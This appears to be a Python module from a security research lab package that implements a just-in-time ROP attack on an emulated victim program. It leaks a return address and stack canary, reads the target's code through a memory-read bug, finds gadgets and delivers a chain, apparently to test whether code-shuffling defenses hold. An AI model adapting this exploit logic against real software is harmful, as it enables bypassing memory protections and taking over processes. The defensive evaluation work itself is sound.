"""Just-in-time ROP: learns the target's code from the target, so shuffling it once is no help.

Its own copy tells it about data alone: the frame, the saved note, and which parts of the image are
a rewriter's. Every instruction of the chain was read from the running target, except that a hook's
detour is taken for the system call that it stands for.
"""

import time

from rewritelab.attacks import relay
from rewritelab.attacks.canary import find_canary, leak_canary
from rewritelab.attacks.flow import explore
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import PAGE_SIZE, WORD, Layout, survey
from rewritelab.attacks.victims.notepad import DRAFT, NOTEPAD, Notepad
from rewritelab.attacks.walk import LONGEST_INSTRUCTION, Code
from rewritelab.isa.effects import Effect, Instruction

_LATENCY_SECONDS = 0.45
"""The attacker is remote: at least this long passes before it can act on the first page of code.

The emulator hides a pause of up to 0.25 s from its guest, so a shorter one would show on no clock.
"""


class _LeakedCode(Code):
    """Asks for a page only once an instruction is known to be on it. A wrong guess is fatal."""

    def __init__(self, target: Notepad, layout: Layout, draft: int) -> None:
        super().__init__(layout.elf, layout.base)
        self._target, self._draft = target, draft
        self._earliest = 0.0
        self._copy = Code(layout.elf, layout.base)
        self._detoured: set[int] = set()
        self.pages: dict[int, bytes] = {}

    def __eq__(self, other: object) -> bool:
        return self is other

    def __hash__(self) -> int:
        return id(self)

    def await_latency(self) -> None:
        time.sleep(max(0, self._earliest - time.monotonic()))

    def bytes_at(self, address: int, size: int) -> bytes:
        """Fewer at the end of the page."""
        page, offset = address - address % PAGE_SIZE, address % PAGE_SIZE
        if page not in self.pages:
            self.await_latency()
            self.pages[page] = self._target.read(page - self._draft, PAGE_SIZE)
            self._earliest = self._earliest or time.monotonic() + _LATENCY_SECONDS
        return self.pages[page][offset : offset + size]

    def _decode(self, address: int) -> tuple[Instruction, list[Effect]] | None:
        window = self.bytes_at(address, LONGEST_INSTRUCTION)
        decoded = self.decode(window, address)
        if decoded is None and len(window) < LONGEST_INSTRUCTION and any(window):
            rest = self.bytes_at(address + len(window), LONGEST_INSTRUCTION)
            decoded = self.decode(window + rest, address)
        if address not in self._detoured and decoded != self._copy.at(address):
            self._see_through_detour(address, decoded[0].end if decoded else address)
        return self._copy.at(address) if address in self._detoured else decoded

    def _see_through_detour(self, address: int, end: int) -> None:
        """Its jump, which lasts until `end`, may also cover what follows the system call."""
        replaced = self._copy.detour_from(address)
        while replaced and replaced[-1].end < end and (more := self._copy.at(replaced[-1].end)):
            replaced.append(more[0])
        self._detoured.update(instruction.address for instruction in replaced)


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    canary = find_canary(attacker, layout, DRAFT)
    gap = relay.return_gap(Code(attacker.copy, layout.base), layout, layout.owner)

    target = Notepad(attacker.connect())
    target.edit()
    live = relay.leak_return_address(attacker, target, layout)
    canary = leak_canary(attacker, target, canary)
    secrets = canary.secrets(live) if canary else ()
    pointer = live.base + live.return_site

    with attacker.attempting("read the code"):
        # The read bug counts from the draft, so aiming it takes the draft's own address.
        draft = WORD.unpack(target.read(live.anchor_slot, WORD.size))[0] - live.anchor
        code = _LeakedCode(target, live, draft)
        flow = explore(code, [pointer])
    attacker.did(
        "read the code",
        f"jumps and calls lead from that pointer to {len(flow.successors)} instructions",
        tuple(f"page {n} is at {page:#x}" for n, page in enumerate(code.pages, 1)),
    )

    with attacker.attempting("find gadgets"):
        starts = flow.starts(relay.in_bodies(live))
        note = live.span("saved_note")
        chain = relay.relay_chain(attacker, code, starts, note, secrets=secrets, canary=canary)
    relay.report_chain(attacker, "find gadgets", chain, live)

    code.await_latency()
    relay.deliver(attacker, target, chain, live, gap)


ATTACK = Attack(
    "jit-rop",
    "code reuse",
    "reads the target's code from one leaked pointer, and chains what it finds",
    NOTEPAD,
    Goal.RELAY,
    _run,
    trials=1,
)
